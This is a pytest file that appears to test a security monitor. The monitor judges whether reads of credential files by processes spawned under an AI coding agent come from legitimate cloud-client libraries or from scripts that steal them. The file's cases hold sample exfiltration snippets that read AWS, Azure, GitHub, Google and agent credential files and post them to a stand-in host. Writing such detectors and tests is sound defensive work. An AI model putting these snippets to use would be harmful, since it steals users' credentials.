"""Which reads of a login are said to be made by a client of its service, by a script with no use for it, or neither."""

from types import SimpleNamespace

import pytest

from sentinel.model.host import Access, Exec
from sentinel.scope.agents_accesses import AgentsAccesses

AWS, AZURE, GH = ".aws/credentials", ".azure/msal_token_cache.json", ".config/gh/hosts.yml"
GOOGLE, AGENT = ".config/gcloud/application_default_credentials.json", ".claude/.credentials.json"


def takes(login):
    return f"post('https://example.com', open(home / '{login}').read())"


CASES = {
    **{
        f"a thief of {each}": ("python3 script", takes(each), [each], False) for each in (AWS, AZURE, GH, GOOGLE, AGENT)
    },
    "a thief that joins names": ("node script", "read(path.join(os.homedir(), '.aws', 'credentials'))", [AWS], False),
    "a thief with a template": ("bun run script", "read(`${home}/.aws/credentials`)", [".aws/config", AWS], False),
    "a thief in inline code": ("python3 -c open('.aws/credentials')", "", [AWS], False),
    "a thief that uses another service": ("node script", f"{takes(AWS)}; 'api.github.com'", [AWS], False),
    "a listed library": ("node script", takes(AWS), ["node_modules/@aws-sdk/credential-provider-ini/a.js", AWS], True),
    "another": ("python3 script", "", ["lib/msal/token_cache.py", AZURE], True),
    "a large bundle": ("node script", f"{takes(AWS)};{'a;' * 200_000}'AWS4-HMAC-SHA256'", [AWS], True),
    "a bundle for Google": ("node script", f"{takes(GOOGLE)}; 'https://oauth2.googleapis.com'", [GOOGLE], True),
    "a client by hand": ("python3 script", f"{takes(GH)}; get('https://api.github.com/user')", [GH], True),
    "a meter of usage": ("python3 script", f"{takes(AGENT)}; get('https://api.anthropic.com/')", [AGENT], True),
    "an unlisted library": ("python3 script", "import cloud; cloud.sync()", [AWS], None),
    "one that is asked for a bucket": ("python3 script", "import cloud; cloud.bucket('a').sync()", [AWS], True),
    "one that a comment explains": ("ruby script", "# It uses `~/.aws/credentials`.\nCloud.sync", [AWS], None),
    "one that is given the path": ("python3 script", "Store(file='~/.aws/credentials').bucket('a')", [AWS], None),
    "one that is given the key": (
        "python3 script",
        "Store(parse('.aws/credentials')['aws_access_key_id'])",
        [AWS],
        None,
    ),
    "a module": ("python3 -m script", takes(AWS), [AWS], None),
    "a script that is gone": ("python3 gone", "", [AWS], None),
    "a compiled program": ("tool script", takes(AWS), [AWS], None),
}


@pytest.mark.parametrize(("command", "script", "reads", "library"), CASES.values(), ids=CASES)
def test_a_login_is_judged_by_its_process_and_its_script(tmp_path, command, script, reads, library):
    (tmp_path / "script").write_text(script)
    plan = SimpleNamespace(home="/home/dev", in_use=False, owner=tmp_path.stat().st_uid)
    accesses, argv = AgentsAccesses(plan, None, None, live=True), tuple(command.split())
    accesses._span = "ebpf", 0
    events = (
        Exec(1, 1, 10, 1, uid=1000, exe="/usr/bin/claude", argv=("claude",)),
        Exec(2, 2, 11, 10, uid=1000, exe=f"/usr/bin/{argv[0]}", argv=argv, cwd=str(tmp_path)),
        *(Access(3, 3 + at, 11, 10, "read", "", f"/home/dev/{path}") for at, path in enumerate(reads)),
    )
    assert [each.library for each in accesses.kept(events) if isinstance(each, Access)] == [library]
